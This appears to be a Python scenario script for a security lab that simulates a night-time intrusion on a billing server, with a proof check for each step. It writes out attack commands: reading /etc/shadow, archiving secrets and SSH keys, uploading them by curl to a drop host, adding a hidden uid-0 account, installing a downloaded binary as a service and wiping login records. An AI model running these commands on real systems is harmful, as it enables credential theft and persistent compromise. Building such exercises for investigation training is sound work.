"""An administrator's key is used from a new address at night, to take secrets and stay. The host has only a journal."""

from lab import routine
from lab.host import NEIGHBOURS, Host, Login

PRIYA = Login("priya", "198.51.100.24", key="priya@macbook")
TOMAS = Login("tomas", "198.51.100.61", key="tomas@fedora")

THIEF = "203.0.113.207"
DROP = "192.0.2.140"


def play(host: Host) -> None:
    host.install("billing-api", without=["auditd", "rsyslog"])
    routine.php_site(host, "/srv/billing/public", "Billing")
    host.add_account(PRIYA, "sudo,adm")
    host.add_account(TOMAS, "sudo,adm")
    host.write("/etc/sudoers.d/admins", "%sudo ALL=(ALL) NOPASSWD: ALL\n", "440")
    host.write("/srv/billing/.env", "DB_HOST=db.corp.example\nDB_PASSWORD=plover-4471\n", "640", "www-data")
    host.write("/srv/billing/exports/invoices.csv", "id,customer,total\n" + "1041,Alder Ltd,420.00\n" * 4000)
    host.write("/root/.ssh/id_ed25519", host.private_key("root@billing-api"), "600")
    host.boot()
    host.open_mirror()

    host.at(0, "09:40")
    routine.rounds(host, TOMAS, "sudo apt-get update\nsudo apt-get install -y jq")
    host.at(1, "10:15")
    routine.visitors(host)
    routine.rounds(host, PRIYA, "sudo nginx -t\nsudo systemctl reload nginx")
    host.at(2, "15:05")
    routine.rounds(host, PRIYA, "sudo tail /var/log/nginx/access.log")
    host.at(2, "23:12")
    routine.ssh_scan(host, "192.0.2.19")
    host.at(3, "11:30")
    routine.visitors(host)
    routine.rounds(host, TOMAS, "sudo systemctl restart php8.2-fpm")
    host.at(4, "16:20")
    routine.rounds(host, PRIYA, "wc -l /srv/billing/exports/invoices.csv")

    host.at(6, "03:08")
    _intrude(host)
    routine.visitors(host)


def _intrude(host: Host) -> None:
    host.remote(DROP, "cp /usr/bin/sleep /srv/nd")
    with host.step("Logs in with priya's key", THIEF, proof=f"journalctl -t sshd | grep 'Accepted.*{THIEF}'"):
        shell = host.ssh(PRIYA.moved_to(THIEF))
        shell.run("id\nw\nsudo -n -l\nls -la /srv/billing")
    with host.step("Reads the password hashes", "/etc/shadow", proof="journalctl -t sudo | grep /etc/shadow"):
        shell.run("sudo cat /etc/shadow")
    with host.step(
        "Packs the application's secrets and root's keys",
        (".cache.tgz", "tar"),
        "/srv/billing/.env",
        proof="tar -tf /dev/shm/.cache.tgz | grep id_ed25519",
    ):
        shell.run("sudo tar czf /dev/shm/.cache.tgz /srv/billing/.env /srv/billing/exports /root/.ssh")
    with host.step(
        "Uploads the archive", f"{DROP}:8080", (".cache.tgz", "curl"), proof="test -s $OUTSIDE/tmp/received/b1"
    ):
        shell.run(f"curl -s -T /dev/shm/.cache.tgz http://{DROP}:8080/b1\nsudo rm /dev/shm/.cache.tgz")
    shell.run("sudo -i")
    with host.step(
        "Logs in to the database server with root's key",
        NEIGHBOURS["db"],
        proof="test -s /root/.ssh/known_hosts",
    ):
        shell.run(f"ssh -o StrictHostKeyChecking=no root@{NEIGHBOURS['db']} 'id; ls /var/lib'")
    with host.step(
        "Adds a second account with uid 0",
        ("useradd", "systemd-netmon"),
        "name=systemd-netmon",
        "systemd-netmon:x:0",
        proof="grep '^systemd-netmon:x:0' /etc/passwd",
    ):
        shell.run("""
            useradd -o -u 0 -g 0 -M -d /root -s /bin/bash systemd-netmon
            echo 'systemd-netmon:Wint3r-gale' | chpasswd
        """)
    with host.step(
        "Lets root log in with a password",
        "PermitRootLogin yes",
        "00-compat.conf",
        proof="grep -r PermitRootLogin /etc/ssh/sshd_config.d",
    ):
        shell.run("echo 'PermitRootLogin yes' > /etc/ssh/sshd_config.d/00-compat.conf; systemctl reload ssh")
    with host.step("Installs a program as a service", "netdiagd", proof="pgrep -x netdiagd", lasting=True):
        unit = (
            r"[Unit]\nDescription=Network diagnostics\n[Service]\nExecStart=/usr/local/sbin/netdiagd 9999999\n"
            r"Restart=always\n[Install]\nWantedBy=multi-user.target\n"
        )
        shell.run(f"""
            curl -so /usr/local/sbin/netdiagd http://{DROP}/nd; chmod 755 /usr/local/sbin/netdiagd
            printf '{unit}' > /etc/systemd/system/netdiagd.service
            systemctl enable --now netdiagd
        """)
    with host.step("Empties the record of logins", "/var/log/wtmp", proof="test ! -s /var/log/wtmp"):
        shell.run(": > /var/log/wtmp; : > /var/log/lastlog")
    shell.close()
